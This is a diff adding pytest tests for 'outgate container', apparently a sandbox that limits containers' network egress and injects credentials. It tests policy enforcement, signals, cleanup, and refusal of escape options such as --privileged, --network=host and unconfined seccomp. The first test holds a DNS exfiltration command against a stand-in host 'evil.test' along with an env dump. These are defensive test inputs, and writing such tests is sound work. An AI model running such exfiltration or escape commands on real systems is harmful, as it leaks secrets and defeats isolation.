@@ -1,0 +1,116 @@
+"""`outgate container`, with the real engines. They need root, if only to become an ordinary user."""
+
+import signal
+import subprocess
+
+import pexpect
+import pytest
+
+import engines
+import servers
+from engines import IMAGE
+from world.run import eventually
+
+POLICY = "credentials: {api: {hosts: api.test, env: KEY}}\nallow: [api.test/ok]"
+SECRET = "made-up-secret-of-the-host"
+
+
+class Engine:
+    def __init__(self, world, kind):
+        self.world, self.api = world, world.origin("api.test")
+        world.env["KEY"] = SECRET
+        self.program = engines.start(world, kind)
+
+    def words(self, *words, flags=()):
+        start, self.log = self.world.run_words(POLICY, flags)
+        start[start.index("run")] = "container"
+        return [*map(str, start), self.program, "run", *words]
+
+    def run(self, *words, flags=(), stdin=b""):
+        return self.world.execute(self.words(*words, flags=flags), stdin=stdin)
+
+    def call(self, *words):
+        return servers.run(self.world, *self.world.launcher, self.program, *words)
+
+    def leftovers(self):
+        return self.call("ps", "-aq").split() + list(self.world.tmp.glob("outgate-??????"))
+
+
+@pytest.fixture(params=[engines.podman, engines.rootless_podman, engines.docker])
+def engine(world, request):
+    return Engine(world, request.param)
+
+
+def test_a_container_is_fenced_from_its_first_instruction(world, engine):
+    job = """curl -s -H "Authorization: Bearer $KEY" https://api.test/ok; curl -s https://api.test/no
+        nslookup -type=txt c2VjcmV0.evil.test; env; cat; exit 7"""
+    done = engine.run("--rm", "-i", "--user=1234", "-e", "KEY", IMAGE, "sh", "-c", job, stdin=b"from stdin")
+    assert done.status == 7 and done.stdout.startswith("ok") and done.stdout.endswith("from stdin"), done.stderr
+    assert engine.log.reasons == ["request_not_allowed", "host_not_allowed"] and SECRET not in done.stdout
+    assert [request.header("Authorization") for request in engine.api.requests] == [f"Bearer {SECRET}"]
+    assert "evil" not in repr(world.resolver.questions) and engine.leftovers() == []
+
+
+def test_the_terminal_and_signals_are_as_with_the_engine_alone(world, engine):
+    words = engine.words("--rm", "-it", IMAGE, "sh")
+    shell = pexpect.spawn(words[0], words[1:], env=world.env, cwd=world.home, dimensions=(31, 97), timeout=60)
+    world.at_end(lambda: shell.close(force=True))
+    shell.expect("# ")
+    shell.sendline("sleep 1; stty size; sleep 60")
+    shell.expect("31 97")
+    shell.sendintr()
+    shell.expect("# ")
+    shell.sendline("exit 3")
+    shell.expect(pexpect.EOF)
+    assert shell.wait() == 3
+
+    job = "trap 'exit 9' TERM; echo up; sleep 60 & wait"
+    process = world.spawn(engine.words(IMAGE, "sh", "-c", job), stdout=subprocess.PIPE)
+    assert process.stdout.readline() == b"up\n"
+    process.send_signal(signal.SIGTERM)
+    assert process.wait(60) == 9 and len(engine.leftovers()) == 1  # It had no `--rm`.
+
+
+def test_killing_outgate_leaves_no_network_and_then_nothing(world, engine):
+    job = "while :; do curl -sm1 https://api.test/ok; sleep 0.05; done"
+    process = world.spawn(engine.words("--rm", IMAGE, "sh", "-c", job), stdout=subprocess.DEVNULL)
+    eventually(lambda: engine.api.requests, 60)
+    process.kill()
+    eventually(lambda: engine.leftovers() == [], 60)
+    assert len(engine.api.requests) <= len(engine.log.crossings())
+
+
+def test_another_way_out_is_refused_by_name_and_nothing_is_left(world, engine):
+    world.write("secret.env", f"OTHER={SECRET}")
+    servers.run(world, "python3", "-c", "import socket; socket.socket(socket.AF_UNIX).bind('engine.sock')")
+    for option, cause in [
+        ("--network=host", "--network"),
+        ("--privileged", "--privileged would"),
+        ("--cap-add=net_admin", "--cap-add NET_ADMIN would"),
+        ("--pid=host", "--pid would"),
+        ("--security-opt=seccomp=unconfined", "unconfined would"),
+        ("--restart=always", "--restart would"),
+        ("--detach", "--detach cannot"),
+        (f"--volume={world.home}/engine.sock:/s", "is a socket"),
+        (f"--mount=type=bind,source={world.logs},target=/logs", "which a sandbox must not reach"),
+        ("--env-file=secret.env", "OTHER has a real secret"),
+    ]:
+        done = engine.run(option, IMAGE, "echo", "ran")
+        assert done.status == 125 and cause in done.stderr and done.stdout == "", (option, done.stderr)
+    assert engine.leftovers() == []
+
+
+def test_the_policy_stays_read_only_in_a_mounted_project_and_a_port_can_be_published(world, engine):
+    job = "echo wider > /work/policy.yaml; echo made > /work/new; exec httpd -f -p 127.0.0.1:80 -h /work"
+    words = engine.words("--rm", "-v", f"{world.home}:/work", IMAGE, "sh", "-c", job, flags=["--publish", "8080:80"])
+    (world.home / "policy.yaml").chmod(0o666)
+    process = world.spawn(words)
+    eventually(lambda: world.execute(["curl", "-s", "http://127.0.0.1:8080/new"]).stdout == "made\n", 60)
+    assert (world.home / "policy.yaml").read_text() == POLICY
+    process.kill()
+    eventually(lambda: engine.leftovers() == [], 60)
+
+
+def test_an_engine_that_is_not_running_is_named(world):
+    done = world.outgate("container", "--", engines.DOCKER / "bin/docker", "run", IMAGE)
+    assert done.status == 125 and "Is the docker daemon running?" in done.stderr
